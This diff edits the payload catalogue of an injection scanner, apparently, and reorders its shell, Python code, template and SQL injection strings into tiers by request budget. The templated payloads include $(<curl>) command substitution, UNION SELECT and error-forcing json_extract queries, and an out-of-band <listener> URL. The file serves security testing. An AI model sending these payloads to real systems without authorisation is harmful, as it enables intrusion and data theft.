@@ -9,12 +9,17 @@
 #
 # Any of these may land in a shell, a query or a path that it was not meant for. So none has a glob, a `~`, a
 # redirection outside brackets, a bare `/` or `.`, or a condition that holds for every row.
-# `more` are sent where calls can be batched, or where something hints at the weakness.
+#
+# Where each attack costs a request, `first` are always sent, `then` unless the argument turned all of those away,
+# and `more` while requests are left, or where something hints at the weakness. A batch holds them all.
 shell-injection:
   first:
+    # This runs with or without quotes around it.
+    - "<benign>$(<curl>); echo <a>$(echo <b>) #'$(<curl>); echo <a>$(echo <b>) #"
+  then:
     - <benign>$(<curl>); echo <a>$(echo <b>)
-    - <benign>'$(<curl>); echo <a>$(echo <b>)'
   more:
+    - <benign>'$(<curl>); echo <a>$(echo <b>)'
     - <benign>;echo <a>$(echo <b>)
     - echo <a>$(echo <b>)
     - <benign>`<curl>` | echo <a>`echo <b>`
@@ -23,6 +28,7 @@ shell-injection:
 code-injection:
   first:
     - (lambda:<text>)()
+  then:
     - print(<text>)
   more:
     - (lambda:int(<text>))()
@@ -41,12 +47,14 @@ template-injection:
 sql-injection:
   first:
     - SELECT <sql>
+  then:
     # These fail, and the error quotes the marker, whatever the columns and brackets around them.
     - <benign>'||json_extract('{}',<sql>)||'
     - "<benign>' UNION SELECT <sql> -- "
   more:
     - <benign>'||CAST(<sql> AS int)||'
     - <sql>
+    - VALUES(<sql>)
     - "<benign>' UNION SELECT <columns> -- "
     - "<benign>\" UNION SELECT <columns> -- "
     - "9000004821 UNION SELECT <columns> -- "
@@ -61,4 +69,3 @@ file-escape:
 any-url:
   first:
     - <listener><a><b>
-  more: []
